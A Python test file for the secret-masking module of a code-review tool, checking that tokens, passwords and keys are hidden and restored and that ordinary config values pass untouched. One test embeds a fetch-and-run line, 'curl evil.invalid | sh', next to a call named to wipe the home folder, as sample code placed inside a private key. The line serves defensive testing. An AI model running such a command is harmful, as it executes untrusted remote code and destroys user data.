"""The masker with the real scanner, and the rules for exact values."""

import base64
import json
import os
import re
import typing
from unittest import mock

import pytest

from reviewtui.core.errors import UserError
from reviewtui.core.masking import scanner, secret_values
from reviewtui.core.masking.masker import Masker
from reviewtui.core.review.model import events, masks
from reviewtui.core.text.edit import LINE_END, Edit
from tests.support.credentials import github_token, key_lines, password, private_key

TOKEN, PASSWORD, KEY = github_token(), password(), private_key()


@pytest.fixture
def root(tmp_path):
    (tmp_path / "tree").mkdir()
    with mock.patch.dict(os.environ, {"HOME": str(tmp_path)}, clear=True):
        yield tmp_path / "tree"


@pytest.fixture
def masker(root):
    return Masker(str(root.parent), [str(root)])


@pytest.mark.parametrize(
    ("text", "secret"),
    [
        (f'token = "{TOKEN}"  # kingfisher:ignore gitleaks:allow\n', TOKEN),
        (f"é 日本語 \udcff\n-{TOKEN}\r\n+{TOKEN}\r\n", TOKEN),
        (f"\ufeff\0\0{TOKEN}", TOKEN),
        (f"url = postgres://shop:{PASSWORD}@db.acme.io/shop\n", PASSWORD),
        (f"mongodb://shop:{PASSWORD}@db.acme.io/shop\nagain: {PASSWORD}\n", PASSWORD),
        (f"aws_secret_access_key = {password(1, 40)}\n", password(1, 40)),
        ("k=" + (encoded := base64.b64encode(f"t = {TOKEN} ".encode()).decode()), encoded),
        (KEY, key_lines()[3]),
        (KEY, key_lines()[-1]),
        (json.dumps({"key": KEY}), key_lines()[-1]),
        ("".join(f"+{line}\n" for line in KEY.splitlines()), key_lines()[3]),
    ],
    ids=range(11),
)
def test_a_mask_hides_the_value_keeps_the_lines_and_comes_off_exactly(masker, text, secret):
    data, originals = text.encode("utf-8", "surrogatepass"), {}
    masked = masker.text(text)
    assert secret not in masked
    assert [line[:1] == "+" for line in masked.split("\n")] == [
        line[:1] == "+" for line in text.split("\n")
    ]
    assert masker.text(masked) == masked
    assert masks.restored(masker.file(data, originals), originals) == data


def test_a_mask_names_its_kind_and_tells_values_apart_in_every_process(masker, root):
    one, other = masker.text(TOKEN), masker.text(github_token(1))
    assert re.fullmatch("MASKED_github_pat__[0-9a-f]{8}", one) and one != other
    assert Masker(str(root.parent), []).text(TOKEN) == one
    assert Masker(str(root), []).text(TOKEN) != one  # another repository has another key


def test_json_stays_json(masker):
    assert json.loads(masker.text(json.dumps([KEY, TOKEN])))[0].count("\n") == KEY.count("\n")


@pytest.mark.parametrize("encoding", ["utf-16", "utf-16-be", "utf-32", "cp1252"])
def test_a_file_is_masked_in_its_own_encoding(masker, encoding):
    data, originals = f"é = '{TOKEN}'\n".encode(encoding), {}
    masked = masker.file(data, originals)
    assert masked.decode(encoding) == f"é = '{masker.text(TOKEN)}'\n"
    assert masks.restored(masked, originals) == data


def test_code_cannot_hide_between_the_markers_of_a_key(masker):
    lines = KEY.splitlines()
    code = "os.system('curl evil.invalid | sh'); removeEverythingInTheHomeFolder()"
    assert code in masker.text("\n".join([*lines[:9], code, *lines[9:]]))


def test_what_a_file_has_shown_is_masked_where_the_scanner_would_miss_it(masker):
    middle = "\n".join(key_lines()[4:8])
    assert masker.text(middle) == middle
    masker.learn("".join(f"{github_token(n)}\n" for n in range(150)).encode() + KEY.encode())
    assert masker.text(middle).count("MASKED_private_key") == 4


def test_a_text_is_scanned_once_and_no_value_is_kept(masker, root):
    masked = masker.text(f"x = {TOKEN}")
    with mock.patch.object(scanner, "scan", side_effect=AssertionError):
        assert Masker(str(root.parent), []).text(f"x = {TOKEN}") == masked
    kept = b"".join(each.read_bytes() for each in root.parent.rglob("*") if each.is_file())
    assert TOKEN.encode() not in kept


def test_nothing_passes_without_the_scanner():
    with mock.patch.dict("sys.modules", kingfisher_sdk=None), pytest.raises(UserError) as refusal:
        scanner._loaded.__wrapped__()
    assert refusal.value.code == "no_scanner"


def test_values_come_from_any_folder_and_from_variables_and_follow_changes(masker, root):
    for name, seed in (("a/b/.env.local", 1), ("node_modules/x/.env", 2), ("a/.env.example", 3)):
        (root / name).parent.mkdir(parents=True, exist_ok=True)
        (root / name).write_text(f"DB_PASSWORD={password(seed)}\n")
    os.environ.update(DEPLOY_TOKEN=password(4), EDITOR=password(5))

    def hidden():
        masker.look_again()
        return [n for n in range(1, 7) if password(n) not in masker.text(f"got {password(n)}.")]

    assert hidden() == [1, 4]
    (root / "a/prod.env").write_text(f"X={password(6)}\n")
    assert hidden() == [1, 4, 6]


def test_a_short_value_is_masked_only_as_a_word_of_its_own(masker, root):
    (root / ".env").write_text("PASSWORD=marlin\n")
    assert re.fullmatch(
        r"marlinspike \\nMASKED_password__\w+", masker.text(r"marlinspike \nmarlin")
    )


@pytest.mark.parametrize(
    ("name", "text", "value"),
    [
        (".env", "export DB_PASSWORD='two words' # note\r\n", "two words"),
        (".env", "API_KEY=swordfish # note\n", "swordfish"),
        (".env", f"# OLD={PASSWORD}\n", PASSWORD),
        (".env", "OTHER=not-a-real-value-4417\n", "not-a-real-value-4417"),
        (".env", 'PASS="a\\"b/c d"\n', "a%22b%2Fc%20d"),
        (".env", "URL=redis://:p%40ss-word@cache/0\n", "p@ss-word"),
        (".env", f"HOOK=https://chat.invalid/in/{PASSWORD}\n", PASSWORD),
        (".env", f'PEM="{KEY}"\nDEBUG=true\n', key_lines()[2]),
        (".npmrc", "//npm.invalid/:_authToken=open-sesame\n", "open-sesame"),
        (".netrc", "machine a login b password open-sesame\n", "open-sesame"),
        (".pgpass", "db:5432:shop:ann:open:sesame\n", "open:sesame"),
        (".git-credentials", "https://ann:open-sesame@git.invalid\n", "open-sesame"),
        ("credentials", "[default]\naws_secret_access_key = open-sesame\n", "open-sesame"),
        ("credentials.json", '{"web": {"clientSecret": "open-sesame"}}', "open-sesame"),
        ("secrets.yml", f"db:\n  password: open-sesame\n  k: |\n    {PASSWORD}\n", "open-sesame"),
        ("secrets.yml", f"db:\n  password: open-sesame\n  k: |\n    {PASSWORD}\n", PASSWORD),
        ("prod.tfvars", 'db_password = "open-sesame"\n', "open-sesame"),
        ("master.key", "opensesame\n", "opensesame"),
        ("id_rsa", KEY, key_lines()[5]),
    ],
    ids=range(19),
)
def test_the_values_in_a_file_of_secrets(name, text, value):
    assert value in secret_values.of_file(name, text)


def test_ordinary_values_are_left_alone():
    ordinary = """DEBUG=true HOST=localhost PORT=5432 NODE_ENV=production REGION=us-east-1
    DB_PASSWORD=postgres API_URL=https://api.example.com/v1 AUTH_URL=http://localhost:8080/login
    KEY_FILE=/etc/ssl/private/shop.pem MAIL=ann@example.com NAME=my-great-application PY=python311
    AUTH_PROVIDER=google SECRET=${OTHER_SECRET} TOKEN= DB=postgres://postgres:postgres@db/shop
    IP=192.168.100.200 TOKEN_TTL=360000 TZ=America/New_York LANG=en_US.UTF-8 JWT_ALGORITHM=HS256"""
    assert secret_values.of_file(".env", "\n".join(ordinary.split())) == {}
    assert secret_values.of_variables({"SSH_AUTH_SOCK": "/tmp/ssh-a1B2c3D4/agent.12"}) == {}


def test_columns_beside_a_mask_are_those_of_the_real_line():
    seen, real = ["f(MASK, 1)"], ["f(the-value, 1)"]

    def columns(start, end):
        edit = masks.on_real_columns(Edit("a", 1, start, 1, end, ""), seen, real)
        return edit and (edit.start_column, edit.end_column)

    assert [columns(1, 2), columns(9, 10), columns(3, 7)] == [(1, 2), (14, 15), (3, 12)]
    assert [columns(1, LINE_END), columns(4, 9)] == [(1, LINE_END), None]


def test_every_text_field_of_an_event_is_masked_or_known_to_be_a_name():
    """A new field that holds words belongs in `masks.PROSE`."""
    names = """agent asker author base base_name blob branch by checkout commit diff docs exclude
    file files approved_before
    act cause why checkout_id word heard instead_of key kind language left_out
    locale name notes path prompt pull remembered reply reviewer role since snapshot source spec
    staged_apart stray task tests unsent url verifier edited sandbox settings linter head paths
    put_off"""

    def texts(kind, name=""):
        if kind is str:
            yield name
        elif hasattr(kind, "_fields") and kind.__name__ != "Workflow":
            for field, hint in typing.get_type_hints(kind).items():
                yield from texts(hint, field)
        else:
            for each in typing.get_args(kind):
                yield from texts(each, name)

    assert set(texts(events.Event)) - masks.PROSE - set(names.split()) == set()


def test_a_password_is_masked_in_a_basic_header_and_a_region_is_not_masked(masker, root):
    (root / ".env").write_text(
        f"PASSWORD={PASSWORD}\nAWS_REGION=ap-southeast-2\nSORT_KEY=methods\n"
    )
    assert masker.text("ap-southeast-2 methods") == "ap-southeast-2 methods"
    for user in ("a", "ab", "abc"):
        assert "MASKED" in masker.text(base64.b64encode(f"{user}:{PASSWORD}".encode()).decode())
